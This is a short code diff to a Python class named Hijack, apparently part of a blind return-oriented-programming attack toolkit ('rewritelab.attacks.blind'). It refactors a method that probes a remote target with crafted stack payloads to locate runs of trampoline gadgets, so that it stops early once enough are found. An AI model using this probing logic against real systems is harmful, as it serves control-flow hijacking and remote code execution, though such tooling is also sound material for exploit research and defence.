@@ -6,6 +6,7 @@ Here slot 0 is the return address, and a chain is the words from there up.
 from bisect import bisect_left
 from collections.abc import Iterator, Sequence
 from dataclasses import dataclass
+from itertools import islice
 
 from rewritelab.attacks.blind.stack import Stack
 from rewritelab.attacks.blind.target import WORD, Target, pack
@@ -87,13 +88,14 @@ class Hijack:
 
         A trampoline stands alone among traps, with a call before it at most.
         """
-        neighbors = list(self.near(address, _RUN_DISTANCE))
         rest = [*[self.filler] * (frame.size - 1), self.stop]
-        replies = self.target.probe_all(
-            [self.payload([*self._twice(each, frame.return_slot), *rest]) for each in neighbors]
+        run = (
+            each
+            for each in self.near(address, _RUN_DISTANCE)
+            if self._answers([*self._twice(each, frame.return_slot), *rest])
+            and not self.speaks(each)
         )
-        run = [each for each, reply in zip(neighbors, replies, strict=True) if reply.text]
-        return sum(not self.speaks(each) for each in run) >= _SHORTEST_RUN
+        return len([*islice(run, _SHORTEST_RUN)]) == _SHORTEST_RUN
 
     def _twice(self, address: int, return_slot: int) -> list[int]:
         return [address, *[self.filler] * (return_slot - 1), address]
